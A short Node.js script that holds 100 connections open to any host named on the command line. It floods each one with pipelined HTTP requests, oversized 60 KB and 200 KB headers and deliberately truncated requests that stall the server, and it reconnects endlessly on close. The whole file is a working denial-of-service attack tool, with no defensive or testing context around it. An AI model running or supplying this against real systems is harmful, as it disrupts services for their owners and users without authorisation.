// Keeps 100 connections to the host busy with pipelined requests, huge headers and stalls, until its input ends.
import net from 'node:net';

const host = process.argv[2];
const request = (header) => `GET /flood HTTP/1.1\r\nHost: ${host}\r\nX-Fill: ${header}\r\n\r\n`;
const loads = [request('a').repeat(50), request('a'.repeat(60_000)), request('a'.repeat(200_000)), 'GET / HT'];

function keepBusy(load) {
  const socket = net.connect(80, host, () => socket.write(load));
  socket.on('data', () => socket.writableLength || socket.write(load));
  socket.on('error', () => {}).on('close', () => setTimeout(keepBusy, 50, load));
}

for (let at = 0; at < 100; at++) keepBusy(loads[at % loads.length]);
process.stdin.on('end', () => process.exit()).resume();
